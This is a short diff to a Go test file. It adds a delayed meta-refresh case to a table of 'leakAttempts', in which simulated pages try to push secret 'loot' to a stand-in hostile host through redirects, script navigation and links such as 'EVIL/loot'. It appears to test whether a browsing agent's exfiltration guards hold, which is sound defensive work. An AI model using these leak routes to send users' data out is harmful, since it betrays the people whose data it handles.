@@ -48,6 +48,10 @@ func leakAttempts() []attempt {
 			h.call("tabs", testkit.Args{"action": "new", "url": h.mail.URL + "/out?to=" + h.loot()})
 		}},
 		{name: "meta refresh", do: opens(func(h heist) string { return h.mail.URL + "/refresh?to=" + h.loot() })},
+		{name: "meta refresh, much later", do: func(h heist) {
+			h.open(h.mail.URL + "/refresh?after=3&to=" + h.loot())
+			h.awaitCard()
+		}},
 		{name: "redirect by script", do: opens(func(h heist) string { return h.mail.URL + "/replace?to=" + h.loot() })},
 		{name: "link", page: `<a href="EVIL/loot">More</a>`, do: clicks("More")},
 		{name: "link through a redirect", page: `<a href="/out?to=CROSS/loot">More</a>`, do: clicks("More")},
